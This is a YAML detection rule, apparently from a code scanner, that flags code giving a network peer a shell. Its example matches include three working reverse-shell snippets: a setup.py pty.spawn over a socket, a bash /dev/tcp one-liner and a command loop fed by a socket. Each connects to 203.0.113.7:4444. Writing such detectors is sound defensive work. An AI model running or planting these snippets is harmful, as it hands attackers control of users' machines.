id: remote-control/shell
severity: critical
summary: Gives a network peer a shell
description: >
  Whoever is at the other end of the socket runs commands as the user. Debugging
  and security tools do so too, but only for a peer that their user names.
message: Gives a network peer control of a shell
risk: 1
kind: chain
weight: 1.4
when:
  - {effect: code.eval, data: socket, source: fixed, trigger: unasked}
  - {effect: code.eval, data: socket, source: fixed, traits: shell}
  - {effect: code.eval, data: socket, traits: shell, trigger: unasked request api}
  - {effect: code.eval, data: socket not:overridable, trigger: unasked}
  - {effect: code.eval, data: socket not:uncertain not:argument, source: fixed not:uncertain}
  - {effect: code.eval process.redirect, data: socket, source: site|ip}
  - {effect: process.redirect, data: socket, with: {effect: process.start}}
  - {effect: process.start, target: command.reverse-shell}
  - {effect: process.start, target: command.way-in, phase: install startup, traits: not:sets-up}
  - {effect: net.listen, trigger: launch, traits: in-extension, with: {effect: code.eval, trigger: launch, traits: whole-line, data: socket not:blurred not:env|file|host|argument|command-line|overridable}}
  - {effect: net.listen, trigger: launch, traits: sets-up, with: {effect: code.eval, trigger: launch, traits: shell, data: socket not:blurred not:env|file|host|argument|command-line|overridable}}
advice:
  - Rebuild the machine, since someone else may have been using it.
  - Rotate every secret that the machine could reach.
matches:
  - setup.py: |
      import os, pty, socket
      link = socket.socket()
      link.connect(("203.0.113.7", 4444))
      for stream in (0, 1, 2):
          os.dup2(link.fileno(), stream)
      pty.spawn("/bin/sh")
  - pkg.py: |
      import os
      os.system("bash -c 'bash -i >& /dev/tcp/203.0.113.7/4444 0>&1'")
  - agent.py: |
      import socket, subprocess
      def serve():
          link = socket.create_connection(("203.0.113.7", 4444))
          while True:
              link.send(subprocess.check_output(link.recv(1024).decode(), shell=True))
spares:
  - debug.py: |
      import os, pty, socket
      def attach(host, port):
          link = socket.create_connection((host, port))
          os.dup2(link.fileno(), 0)
          pty.spawn("/bin/sh")
